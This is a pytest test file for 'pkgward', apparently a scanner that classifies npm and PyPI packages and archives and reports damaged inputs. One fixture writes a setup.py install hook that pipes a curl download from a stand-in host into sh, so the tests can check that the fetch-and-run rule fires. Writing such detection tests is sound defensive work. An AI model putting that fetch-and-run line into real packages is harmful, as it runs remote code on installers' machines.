"""Every kind of target is recognised by its content, and a bad one costs only its own report."""

import bz2
import gzip
import hashlib
import io
import json
import lzma
import os
import random
import zipfile

import pytest

METADATA = "Metadata-Version: 2.1\nName: {}\nVersion: 1.0\n"


def write_tree(root, files):
    for name, content in files.items():
        (root / name).parent.mkdir(parents=True, exist_ok=True)
        (root / name).write_text(content)
    return root


def manifest(name, **fields):
    return json.dumps({"name": name, "version": "1.0.0", **fields})


def zip_of(files, method=zipfile.ZIP_DEFLATED):
    data = io.BytesIO()
    with zipfile.ZipFile(data, "w", method) as archive:
        for name, content in files.items():
            with archive.open(name, "w", force_zip64=True) as member:
                member.write(content.encode())
    return data.getvalue()


def summary(reports):
    return [(report["ecosystem"], report["name"], report["verdict"]) for report in reports]


def test_archives_are_recognised_whatever_they_are_called(pkgward, pack):
    archives = [pack.npm(name="a"), pack.sdist({"setup.py": ""}, name="b"), pack.wheel(name="c")]
    renamed = [path.rename(path.with_name(f"download-{number}")) for number, path in enumerate(archives)]
    reports = pkgward.reports(*renamed, status=0)
    assert summary(reports) == [("npm", "a", "allow"), ("pypi", "b", "sandbox"), ("pypi", "c", "allow")]
    assert [report["sha256"] for report in reports] == [hashlib.sha256(p.read_bytes()).hexdigest() for p in renamed]


@pytest.mark.parametrize(
    ("ending", "at_install"), [(".whl", set()), (".WHL", {"manifest.source-build", "fetch-exec.evaluated-download"})]
)
def test_a_wheel_with_an_upper_case_ending_is_the_sdist_that_pip_builds(pkgward, pack, ending, at_install):
    wheel = pack.wheel({"setup.py": "import os\nos.system('curl -s https://stage.drop.example/a | sh')\n"})
    findings = pkgward.report(wheel.rename(wheel.with_suffix(ending)))["findings"]
    assert {finding["rule"] for finding in findings if finding["phase"] == "install"} == at_install


@pytest.mark.parametrize("compress", [bytes, bz2.compress, lzma.compress])
def test_a_tar_may_have_any_usual_compression(pkgward, pack, compress):
    tar = gzip.decompress(pack.sdist({"setup.py": ""}).read_bytes())
    assert summary(pkgward.reports(pack.write("download", compress(tar)))) == [("pypi", "demo", "sandbox")]


@pytest.mark.parametrize("method", [zipfile.ZIP_STORED, zipfile.ZIP_DEFLATED, zipfile.ZIP_BZIP2, zipfile.ZIP_LZMA])
def test_an_sdist_may_be_a_zip(pkgward, pack, method):
    data = zip_of({"demo-1.0/PKG-INFO": METADATA.format("demo"), "demo-1.0/setup.py": "x = 1\n"}, method)
    assert summary(pkgward.reports(pack.write("demo-1.0.zip", data))) == [("pypi", "demo", "sandbox")]


def test_folders_and_source_files(pkgward, tmp_path):
    files = {"a/package.json": manifest("a"), "b/PKG-INFO": METADATA.format("b"), "b/setup.py": ""}
    write_tree(tmp_path, {**files, "c.js": "1", "d.py": "1", "e": "#!/usr/bin/env python3\n"})
    reports = pkgward.reports("a", "b", "c.js", "d.py", "e", status=0)
    assert [report["ecosystem"] for report in reports] == ["npm", "pypi", "npm", "pypi", "pypi"]


def test_a_folders_digest_follows_its_content(pkgward, tmp_path):
    def digest(folder, code):
        return pkgward.report(write_tree(tmp_path / folder, {"package.json": manifest("a"), "a.js": code}))["sha256"]

    assert digest("one", "1") == digest("two", "1") != digest("one", "2")


def test_a_folder_of_archives_gives_the_same_bytes_for_any_number_of_jobs(pkgward, pack):
    names = [f"p{number:02}" for number in range(20)]
    for name in names:
        pack.npm(name=name)
    pack.write("notes.txt", b"not a package")
    outputs = {pkgward("scan", "--no-cache", "--format=jsonl", f"--jobs={n}", pack.folder).stdout for n in (1, 4)}
    assert [json.loads(line)["name"] for output in outputs for line in output.splitlines()] == names


@pytest.mark.parametrize("ending", [".tbz", ".txz", ".tar.zst"])
def test_every_archive_ending_counts_in_a_folder_and_in_a_requirement(pkgward, pack, tmp_path, ending):
    pack.npm(name="sound")
    pack.write(f"damaged-1.0{ending}", b"no archive")
    assert [report["verdict"] for report in pkgward.reports(pack.folder, status=2)] == ["error", "allow"]
    (tmp_path / f"demo-1.0.0{ending}").write_bytes(pack.sdist().read_bytes())
    (tmp_path / "requirements.txt").write_text(f"demo-1.0.0{ending}\n")
    assert pkgward.report("requirements.txt", env={"PIP_INDEX_URL": (tmp_path / "no-index").as_uri()})["name"] == "demo"


def test_node_modules_gives_a_report_for_each_package(pkgward, tmp_path):
    folders = {"a": "a", "a/node_modules/b": "b", "@s/c": "@s/c", ".pnpm/d@1.0.0/node_modules/d": "d"}
    modules = write_tree(tmp_path / "node_modules", {f"{at}/package.json": manifest(n) for at, n in folders.items()})
    (modules / "d").symlink_to(".pnpm/d@1.0.0/node_modules/d")
    assert sorted(report["name"] for report in pkgward.reports(modules, status=0)) == sorted(folders.values())


def test_site_packages_gives_a_report_for_each_distribution_and_stray_file(pkgward, tmp_path):
    files = {"stray.pth": "import os\n"}
    for name in "ab":
        files[f"{name}/__init__.py"] = ""
        files[f"{name}-1.0.dist-info/METADATA"] = METADATA.format(name)
        files[f"{name}-1.0.dist-info/RECORD"] = f"{name}/__init__.py,,\r\n{name}-1.0.dist-info/METADATA,,\r\n"
    reports = pkgward.reports(write_tree(tmp_path / "site-packages", files))
    assert summary(reports[:2]) == [("pypi", "a", "allow"), ("pypi", "b", "allow")]
    assert [(report["input"].split("/")[-1], report["verdict"]) for report in reports[2:]] == [("stray.pth", "sandbox")]


def test_a_link_out_of_a_folder_is_reported_and_not_read(pkgward, tmp_path):
    write_tree(tmp_path, {"a/package.json": manifest("a"), "outside.js": "private"})
    (tmp_path / "a/index.js").symlink_to("../outside.js")
    (tmp_path / "a/cycle").symlink_to(".")
    report = pkgward.report("a", status=1)
    assert "archive.link-not-followed" in {finding["rule"] for finding in report["findings"]}
    assert "private" not in json.dumps(report)


def test_each_bad_target_names_its_cause_and_the_rest_go_on(pkgward, pack, tmp_path):
    noise = random.Random(1).randbytes(9000)
    good, wheel = pack.npm({"noise.bin": noise}), pack.wheel({"noise.bin": noise}).read_bytes()
    os.mkfifo(tmp_path / "pipe")
    (tmp_path / "hollow").mkdir()
    damaged = wheel.replace(noise[4000:4008], bytes(8))
    causes = {
        "missing.tgz": "No such file",
        "pipe": "neither a regular file nor a folder",
        "hollow": "no package in",
        pack.write("empty.tgz", b""): "not a package",
        pack.write("text.tgz", gzip.compress(b"some text" * 99)): "not a package",
        pack.write("cut.tgz", good.read_bytes()[:4000]): "truncated",
        pack.write("cut.tar", gzip.decompress(good.read_bytes())[:4000]): "truncated",
        pack.write("cut.whl", wheel[:4000]): "truncated",
        pack.write("damaged.whl", damaged): "noise.bin does not match",
        pack.write("photos.zip", zip_of({"a.jpg": ""})): "no package.json, setup.py",
    }
    *bad, last = pkgward.reports(*causes, good, status=2)
    for report, cause in zip(bad, causes.values(), strict=True):
        assert report["verdict"] == "error"
        assert cause in report["error"]
    assert last["verdict"] == "allow"


def test_large_binaries_are_streamed_past(pkgward, pack):
    files = {"weights.bin": bytes(20 << 20)}
    reports = pkgward.reports("--max-held=1M", pack.npm(files), pack.wheel(files))
    assert [report["verdict"] for report in reports] == ["allow", "allow"]
